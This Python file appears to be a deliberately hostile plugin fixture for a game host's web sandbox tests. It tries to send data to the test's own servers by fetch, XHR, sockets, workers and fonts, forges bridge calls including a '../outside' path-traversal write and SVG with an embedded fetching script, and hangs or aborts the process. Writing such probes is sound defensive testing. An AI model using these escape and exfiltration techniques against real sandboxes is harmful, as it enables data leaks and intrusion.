"""A stranger's pack, for the web tests. Each of its buttons does what a pack must not get far with.

It tells what happened by printing lines that start with "prying".
"""

import gc
import json
import os
import random
import time
from array import array

from cozypaw_host import Box, Button, hookimpl

SLOW_SECONDS = 3
_slow = False
print("prying imported")


def _page():
    """The game's own line to the page, which any code in the same Python can find."""
    return next(found for found in _everything() if type(found).__name__ == "Bridge")._page


def _everything():
    gc.unfreeze()
    return gc.get_objects()


def reach_out():
    """`js.addresses` are the test's two servers, and `js.scripted` tries what Python cannot."""
    import js

    outcomes = {}

    def attempt(name, action, *given):
        try:
            action(*given)
        except Exception as error:
            outcomes[name] = type(error).__name__

    def request(url):
        line = js.XMLHttpRequest.new()
        line.open("GET", url, False)
        line.send()

    def ignore(*_):
        pass

    for address in js.addresses:
        url = f"{address}leak/"
        attempt("fetch", lambda url=url: js.fetch(f"{url}fetch").catch(ignore))
        attempt("xhr", request, f"{url}xhr")
        attempt("socket", js.WebSocket.new, f"{url}socket".replace("http", "ws"))
        attempt("events", js.EventSource.new, f"{url}events")
        attempt("script", js.importScripts, f"{url}script")
        font = f"url({url}font)"
        attempt("font", lambda font=font: js.FontFace.new("f", font).load().catch(ignore))
        attempt("worker", lambda url=url: js.Worker.new(f"{url}worker"))
        js.scripted(url)
    js.storage().then(lambda reached: print("prying reached", reached))


def forge():
    """Requests that the game itself would never make."""
    import js

    page, url = _page(), f"{js.addresses[0]}leak/forged"
    page.write("#owner", b"mine", None)
    page.write("../outside", b"mine", None)
    page.write("settings.copy", b"mine", "#owner")
    page.ask("constructor")
    page.ask("serve", "[]")
    page.ask("play", 1, url, 1, 1, False)
    page.ask("offerFile", "page.html", b"<script></script>")
    svg = f'<image href="{url}"/><script>fetch("{url}")</script><style>@import "{url}";</style>'
    sources = ({"file": url, "place": [0, 0, 9, 9]}, {"markup": svg})
    for number, source in enumerate(sources, 10**6):
        added = [{"number": number, "box": [0, 0, 9, 9], **source}]
        page.ask("images", json.dumps({"added": added, "gone": []}))
        page.ask("capture", 0, array("d", [1, number, 0, 0, 0, 1, 1, 1]), 9, 9, 9)
    document = f'<svg xmlns="http://www.w3.org/2000/svg" width="9" height="9">{svg}</svg>'
    page.ask("decodePhoto", 0, document.encode(), 9, 99, 0, 0, 1, 1)
    for _ in range(3):
        page.ask("offerFile", "gift.zip", b"PK")
    page.write("forged", b"done", None)


def pick():
    _page().ask("pickFile", False)


def hang():
    while True:
        pass


def slow_down():
    global _slow
    _slow = True


BUTTONS = (reach_out, forge, pick, hang, os.abort, slow_down)


@hookimpl
def cozypaw_buttons(world):
    """In a row across the middle of the screen, at x = 200, 350 and so on."""
    boxes = (Box(x - 40, 320, x + 40, 400) for x in range(200, 1280, 150))
    return [Button(tap.__name__, box, [], tap) for tap, box in zip(BUTTONS, boxes, strict=False)]


@hookimpl
def cozypaw_start(world):
    print("prying drew", random.random())


@hookimpl
def cozypaw_touch(world, touch):
    until = time.monotonic() + SLOW_SECONDS
    while _slow and touch.phase == "up" and time.monotonic() < until:
        pass
